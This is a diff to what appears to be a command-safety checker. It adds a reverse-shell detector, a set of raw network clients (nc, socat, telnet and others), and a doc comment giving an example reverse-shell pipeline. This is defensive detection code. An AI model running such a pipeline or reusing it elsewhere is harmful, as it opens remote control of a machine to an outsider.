@@ -1,6 +1,7 @@
 import type { Risk } from '../../contract/decision.ts';
 import { list } from './options.ts';
 import type { Command } from './script.ts';
+import { SHELLS } from './wrappers.ts';
 
 type Row = [names: string, risk: Risk, why: string, when?: RegExp];
 
@@ -37,6 +38,16 @@ export function hazardOf({ name, words }: Command): { risk: Risk; why: string } 
   const [, risk, why, when] = row;
   const args = words.slice(1).map(({ value }) => value);
   return !when || when.test(args.join(' ')) ? { risk, why } : null;
+}
+
+const RAW_CLIENTS = new Set(list('nc ncat netcat socat telnet openssl'));
+
+/** A pipeline in which a shell that runs its input prints to a raw connection, as in `cat f | sh -i | nc host 1 > f`. */
+export function isReverseShell(stages: Command[]): boolean {
+  const shell = stages.findIndex(
+    ({ name, words }) => SHELLS.has(name) && words.slice(1).every(({ value }) => value[0] === '-'),
+  );
+  return shell >= 0 && stages.slice(shell).some(({ name }) => RAW_CLIENTS.has(name));
 }
 
 export const DOWNLOADERS = new Set(list('curl wget fetch http https xh aria2c lynx nc ncat netcat socat telnet'));
